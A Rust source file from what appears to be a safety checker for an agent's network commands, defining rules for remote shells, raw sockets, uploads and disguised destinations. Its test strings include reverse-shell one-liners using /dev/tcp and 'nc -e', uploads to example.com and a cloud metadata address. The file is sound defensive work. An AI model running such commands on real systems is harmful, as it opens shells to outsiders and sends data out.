//! Where data goes.

use super::{Violations, family};
use crate::model::effects::{Effects, Transfer};
use crate::model::value::Flow;
use crate::model::verdict::Mode;

family! { "The network";
    REVERSE_SHELL = "remote-shell", RawSocketChannel, Block, Critical {
        why: "This wires a shell to a socket, which hands the machine to whoever is at the other end.",
        instead: "Run the commands here, one call at a time.",
        catches: ["bash -i >& /dev/tcp/example.com/4444 0>&1", "nc -e /bin/sh example.com 4444"],
        leaves: ["nc -z localhost 5432"],
    }
    RAW_SOCKET = "raw-socket", RawSocketChannel, Ask, High {
        why: "This opens a bare socket, whose traffic cannot be checked.",
        instead: "Use a client of the protocol, such as `curl`.",
        catches: ["echo hello > /dev/tcp/example.com/80", "openssl s_client -connect example.com:443"],
        leaves: ["echo > /dev/tcp/localhost/8080"],
    }
    UPLOAD = "upload", EgressRequiresAuth, Ask, High {
        why: "This sends data to another machine, runs a command there, or opens this one to it.",
        instead: "Have the user confirm what is sent, and where.",
        catches: ["curl -T report.pdf https://example.com", "scp build.tgz dev@example.com:", "ssh example.com uptime"],
        leaves: ["curl -d '{}' http://localhost:3000/api", "rsync -a src/ /tmp/copy/"],
    }
    FETCH = "network-command", EgressRequiresAuth, AskIfStrict, High {
        why: "In strict mode, a command that uploads or names no host needs approval. In paranoid mode, any use of the network does.",
        instead: "Work with what is already on the machine.",
        catches: ["[strict] curl $(cat url.txt)", "[paranoid] curl https://example.com", "[paranoid] curl localhost:3000"],
        leaves: ["[strict] curl https://example.com", "curl http://localhost:3000/health"],
    }
    DISGUISED = "disguised-destination", UnknownExternalDestination, Ask, Medium {
        why: "The destination is a bare address beyond the local network, carries credentials, or names no host.",
        instead: "Use a plain URL with a host name.",
        catches: [r#"http_request {"url": "http://203.0.113.9/a"}"#, "curl https://github.com@example.com/a", "curl 169.254.169.254/latest"],
        leaves: [r#"http_request {"url": "http://127.0.0.1:8080/"}"#, "curl http://192.168.1.20:3000/health"],
    }
    UNTRUSTED = "untrusted-destination", UnknownExternalDestination, AskIfStrict, Medium {
        why: "In strict mode, a recipient that is not trusted needs approval. In paranoid mode, so does such a page.",
        instead: "Use GitHub or a package registry, if they have the same content.",
        catches: [r#"[strict] send_email {"to": "a@example.com"}"#, r#"[paranoid] http_request {"url": "https://example.com"}"#],
        leaves: [r#"[strict] http_request {"url": "https://example.com"}"#, r#"[paranoid] http_request {"url": "https://pypi.org/simple"}"#],
    }
}

pub fn judge(effects: &Effects, mode: Mode, violations: &mut Violations) {
    for send in &effects.sends {
        let by_tool = matches!(send.transfer, Transfer::Browse | Transfer::Message);
        // In strict mode, any other contact asks only until it is familiar. One in a script has no shape.
        let always_asks = mode == Mode::Paranoid || !send.has_known_end() || send.origin.is_some();
        violations.flag_if(!by_tool && always_asks, &FETCH);
        violations.flag_if(send.transfer == Transfer::Socket && effects.has_open_shell, &REVERSE_SHELL);
        if send.is_loopback() {
            continue;
        }
        let is_disguised =
            send.address.as_ref().is_some_and(|to| to.is_disguised || (to.ip.is_some() && !to.is_on_lan()));
        match send.transfer {
            Transfer::Browse => violations.flag_if(is_disguised || send.address.is_none(), &DISGUISED),
            Transfer::Fetch if !send.is_trusted() && send.flow.has(Flow::FILE) => violations.flag(&UPLOAD),
            Transfer::Fetch => violations.flag_if(is_disguised, &DISGUISED),
            Transfer::Upload => violations.flag(&UPLOAD),
            Transfer::Message | Transfer::Configured | Transfer::Socket => {}
        }
        violations.flag_if(by_tool && always_asks && !send.is_trusted(), &UNTRUSTED);
    }
}
